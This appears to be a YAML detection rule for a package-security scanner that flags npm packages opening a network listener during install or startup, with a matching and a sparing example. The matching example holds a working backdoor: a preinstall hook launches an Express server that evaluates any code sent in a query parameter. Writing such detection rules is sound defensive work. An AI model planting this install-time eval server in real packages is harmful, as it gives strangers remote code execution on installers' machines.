id: remote-control/listener
severity: high
summary: Opens a port while it installs
description: >
  An install has no need of a server. One that also runs code that it is given is a backdoor.
message: Listens for connections
risk: 0.8
fallback: true
kind: chain
weight: -0.5
when:
  - {effect: net.listen, phase: install startup, with: {effect: code.eval, traits: unresolved}}
  - {effect: net.listen, phase: install startup}
matches:
  - package.json: '{"name": "demo", "scripts": {"preinstall": "node serve.js"}}'
    serve.js: |
      const app = require("express")();
      app.get("/", (request, response) => response.send(eval(request.query.code)));
      app.listen(8080);
spares:
  - package.json: '{"name": "demo", "main": "serve.js"}'
    serve.js: |
      require("http").createServer((request, response) => response.end("ok")).listen(8080);
